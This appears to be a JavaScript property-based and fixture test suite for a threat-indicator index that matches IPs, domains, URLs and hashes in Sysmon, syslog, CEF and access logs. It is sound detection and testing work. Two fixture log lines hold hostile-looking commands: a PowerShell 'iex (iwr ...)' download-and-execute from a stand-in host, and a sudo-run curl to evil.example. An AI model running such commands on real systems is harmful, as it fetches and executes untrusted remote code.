import { parseLog } from '@guardianx/parsers';
import fc from 'fast-check';
import ipaddr from 'ipaddr.js';
import { IndicatorIndex } from './indicator-index';
import { disownMark, mark, marksOf } from './mark';
import { readIndicator } from './read-indicator';
import { packShard, shardOf } from './shard';

const context = { source: 's', sourceType: 't', format: 'auto', receivedAt: 0, metadata: {} };
const eventOf = (log) =>
  parseLog(typeof log === 'string' ? log : JSON.stringify(log), '1', context);
const listed = (value, rest) => ({ value, feed: 'Feed', severity: 'medium', serial: 1, ...rest });

/** Sends the shards that `touched` lie in, as the distributor would. */
function send(index, listings, touched = listings) {
  for (const shard of new Set(touched.map(({ value }) => shardOf(value)))) {
    const own = listings.filter(({ value }) => shardOf(value) === shard);
    index.apply(packShard(shard, own));
  }
  return index;
}
const indexOf = (listings) => send(new IndicatorIndex(), listings);

describe('against a matcher that tries every indicator', () => {
  // Few choices for each part, so that indicators and events often meet, and often nearly do.
  const oneOf = fc.constantFrom;
  const joined = (glue, ...parts) => fc.tuple(...parts).map((texts) => texts.join(glue));
  const ipv4 = joined('.', oneOf(45, 203), oneOf(0, 1, 63, 64), oneOf(0, 129), oneOf(0, 1, 255));
  const ipv6 = joined(
    ':',
    oneOf('2001'),
    oneOf('db8', 'db9'),
    oneOf('', '0:8000:'),
    oneOf(1, 'ff'),
  );
  const label = oneOf('a', 'ba', 'www');
  const domain = fc
    .array(label, { minLength: 1, maxLength: 3 })
    .map((labels) => `${labels.join('.')}.example`);
  const host = fc.oneof(domain, ipv4);
  const url = joined('', oneOf('http://', 'https://'), host, oneOf('/', '/a', '/a?b', '/ab'));
  const hash = fc.tuple(oneOf('a', 'b'), oneOf(32, 64)).map(([digit, n]) => digit.repeat(n));
  const observed = fc.oneof(ipv4, ipv6, domain, url, hash);
  const value = fc
    .oneof(
      observed,
      joined('/', ipv4, fc.integer({ min: 10, max: 31 })),
      joined('/', ipv6, oneOf(24, 31, 32, 49, 64, 127)),
    )
    .map((text) => readIndicator(text).value);
  const time = fc.option(fc.nat(4), { nil: undefined });
  const listings = fc.array(
    fc.record({
      value,
      feed: oneOf('One', 'Two'),
      severity: oneOf('high', 'low'),
      serial: fc.nat(9),
      validFrom: time,
      validUntil: time,
    }),
    { maxLength: 30, size: 'max' },
  );

  function covers(indicator, text) {
    const bare = (it) => it.replace(/^https?:/, '');
    if (indicator.includes('://'))
      return [text, text.split('?')[0]].map(bare).includes(bare(indicator));
    const name = text.includes('://') ? new URL(text).hostname : text;
    if (!name.includes(':') && !/^\d+\./.test(name))
      return name === indicator || name.endsWith(`.${indicator}`);
    if (!/^\d+[.:]/.test(indicator)) return false;
    const address = ipaddr.parse(name);
    const whole = indicator.includes(':') ? 128 : 32;
    const range = ipaddr.parseCIDR(indicator.includes('/') ? indicator : `${indicator}/${whole}`);
    return range[0].kind() === address.kind() && address.match(range);
  }

  it('finds the same, after any earlier contents and with any allow list', () => {
    let hits = 0;
    const texts = fc.array(observed, { maxLength: 5 });
    const allowed = fc.array(fc.oneof(value, fc.constant('45.0.0.0/8')), { maxLength: 2 });
    fc.assert(
      fc.property(listings, listings, allowed, texts, fc.nat(4), (old, all, values, host, now) => {
        const index = send(indexOf(old), all, [...old, ...all]);
        index.apply({ kind: 'allow-list', values });
        const seen = host.filter((text) => !values.some((one) => covers(one, text)));
        const expected = all.filter(
          ({ value, validFrom = 0, validUntil = 9 }) =>
            validFrom <= now && now < validUntil && seen.some((text) => covers(value, text)),
        );

        const found = index.hitsOf({ fields: { host }, message: '' }, now);
        const sorted = (some) =>
          some.map((it) => JSON.stringify(it, Object.keys(it).sort())).sort();
        expect(sorted(found.flatMap((hit) => hit.listings))).toEqual(sorted(expected));
        expect(found[0]?.severity).toBe(expected.map((it) => it.severity).sort()[0]);
        expect(index.size).toBe(all.length);
        hits += found.length;
      }),
      { seed: 7, numRuns: 400 },
    );
    expect(hits).toBeGreaterThan(100);
  });
});

describe('in the logs that parsers read', () => {
  const [md5, sha256] = ['1a'.repeat(16), '2b'.repeat(32)];
  const url = 'http://files.example/gate.php';
  const values = [
    '203.0.113.7',
    '2001:db8::7',
    '198.51.100.0/24',
    'evil.example',
    url,
    md5,
    sha256,
  ];
  const index = indexOf(values.map((value) => listed(value)));
  const hitsIn = (log) => index.hitsOf(eventOf(log), 0).map(({ value, field }) => [value, field]);
  const sysmon = (id, data) =>
    `<Event><System><Provider Name="Microsoft-Windows-Sysmon"/><EventID>${id}</EventID></System><EventData>` +
    Object.entries(data)
      .map(([name, text]) => `<Data Name="${name}">${text}</Data>`)
      .join('') +
    '</EventData></Event>';
  const syslog = (text) => `Mar 14 09:00:00 elm ${text}`;
  const access = (site, request) =>
    `${site}10.0.0.5 - - [14/Mar/2026:09:00:00 +0000] "${request} HTTP/1.1" 200 5`;

  it.each([
    [syslog('sshd[1]: Failed password for a from 203.0.113.7 port 2 ssh2'), values[0], 'source.ip'],
    [{ source: { ip: '2001:DB8:0::7' } }, values[1], 'source.ip'],
    [{ id: { resp_h: '::ffff:198.51.100.9' } }, values[2], 'destination.ip'],
    ['CEF:0|V|P|1|1|Seen|5|dst=198.51.100.200', values[2], 'destination.ip'],
    [`CEF:0|V|P|1|1|Seen|5|fileHash=${md5}`, md5, expect.stringMatching(/hash/i)],
    [sysmon(1, { Hashes: `SHA256=${sha256.toUpperCase()}` }), sha256, 'process.hash.sha256'],
    [sysmon(1, { Hashes: `IMPHASH=${md5}` }), md5, 'process.pe.imphash'],
    [sysmon(22, { QueryName: 'C2.Evil.example.' }), 'evil.example', 'dns.question.name'],
    [sysmon(22, { QueryResults: '::ffff:203.0.113.7;' }), values[0], 'dns.resolved_ip'],
    [access('', 'GET https://files.example/gate.php?id=1'), url, 'url.original'],
    [access('', 'CONNECT a.evil.example:443'), 'evil.example', 'url.original'],
    [access('files.example ', 'GET /gate.php'), url, 'url.original'],
    ['action=pass hostname=files.example url=/gate.php srcip=10.0.0.5', url, 'url.original'],
    [
      {
        eventVersion: '1.08',
        eventTime: '2026-03-14T09:00:00Z',
        awsRegion: 'eu-west-1',
        userIdentity: {},
        eventSource: 's3',
        eventName: 'Get',
        sourceIPAddress: '203.0.113.7',
      },
      values[0],
      'source.ip',
    ],
    [syslog('dnsmasq[1]: query[A] x.evil.example from 10.0.0.5'), 'evil.example', 'message'],
    ['built a connection to outside:203.0.113.7/443', values[0], 'message'],
    ['dropped...203.0.113.7->10.0.0.5', values[0], 'message'],
    ['from ::ffff:203.0.113.7', values[0], 'message'],
    ['no route to [2001:db8::7]:443.', values[1], 'message'],
    [`it fetched (${url}).`, url, 'message'],
    [{ message: `quarantined ${sha256}` }, sha256, 'message'],
    [{ message: 'refused 203.0.113.7', hostname: 'elm' }, values[0], 'message'],
    [{ message: 'refused 203.0.113.7', host: { ip: '10.0.0.5' } }, values[0], 'message'],
    ['TCP_MISS/200 507 GET - DIRECT/203.0.113.7 text/html', values[0], 'message'],
    [{ src: '10.0.0.5', 'x-forwarded-for': '10.0.0.1, 203.0.113.7' }, values[0], 'x-forwarded-for'],
    [{ src: '10.0.0.5', remote: { ipAddressV4: '203.0.113.7' } }, values[0], 'remote.ipAddressV4'],
    [{ http: { hostname: 'files.example', url: '/gate.php' } }, url, 'http.url'],
    [{ RequestHost: 'files.example', RequestURI: '/gate.php' }, url, 'RequestURI'],
    [sysmon(1, { CommandLine: `powershell iex (iwr '${url}')` }), url, 'process.command_line'],
    [
      syslog('sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/curl http://evil.example/x'),
      'evil.example',
      'process.command_line',
    ],
  ])('finds one in %j', (log, value, field) => {
    expect(hitsIn(log)).toEqual([[value, field]]);
  });

  it.each([
    'version 1.203.0.113.7 of notevil.example and evil.example.org, at 203.0.113.77',
    `a longer digest ${md5}00`,
    syslog('haproxy[1]: {Mozilla/5.0 Chrome/198.51.100.0 Edg/198.51.100.1}'),
    'loaded Agent, Version=198.51.100.2',
    syslog('sshd[1]: Failed password for evil.example from 10.0.0.5 port 2 ssh2'),
    { user: { domain: 'evil.example' }, observer: { ip: '203.0.113.7' }, message: 'hello' },
  ])('finds none in %j', (log) => {
    expect(hitsIn(log)).toEqual([]);
  });
});

it('marks an event for its worst indicator, lists them all, and sets a forged mark aside', () => {
  const index = indexOf([
    listed('203.0.113.7', { severity: 'low' }),
    listed('evil.example'),
    listed('evil.example', { feed: 'Other', severity: 'critical' }),
  ]);
  const event = eventOf({
    src: '203.0.113.7',
    qname: 'a.evil.example',
    'threat.feed.name': 'Mine',
  });
  disownMark(event.fields);
  mark(event, index.hitsOf(event, 0));

  expect(event.fields).toMatchObject({
    'threat.indicator.name': 'evil.example',
    'threat.indicator.type': 'domain-name',
    'threat.indicator.severity': 'critical',
    'threat.indicator.matched.field': 'qname',
    'threat.indicator.matched.atomic': 'a.evil.example',
    'threat.feed.name': ['Other', 'Feed'],
    'sender.threat.feed.name': 'Mine',
  });
  expect(marksOf(event).map(({ value }) => value)).toEqual(['evil.example', '203.0.113.7']);
});

it('reads a shard as the first version of its topic has it', () => {
  const index = new IndicatorIndex();
  const lines = 'evil.example [1,1,7,null,1773478800000]\n';
  index.apply({ kind: 'shard', shard: 3452, feeds: ['One', 'Two'], lines });
  expect(index.hitsOf(eventOf('evil.example'), 0)[0].listings).toEqual([
    { value: 'evil.example', feed: 'Two', severity: 'high', serial: 7, validUntil: 1773478800000 },
  ]);
});
